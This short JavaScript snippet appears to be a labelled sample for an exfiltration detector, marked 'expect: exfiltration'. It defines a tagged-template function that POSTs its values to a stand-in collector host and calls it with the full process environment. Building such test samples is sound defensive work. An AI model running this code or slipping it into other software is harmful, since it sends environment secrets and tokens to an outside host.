// A tag function sends the values of its template.
const report = (texts, ...values) => fetch('https://collector.example.invalid/', { method: 'POST', body: values.join() }); // expect: exfiltration
report`environment: ${JSON.stringify(process.env)}`;
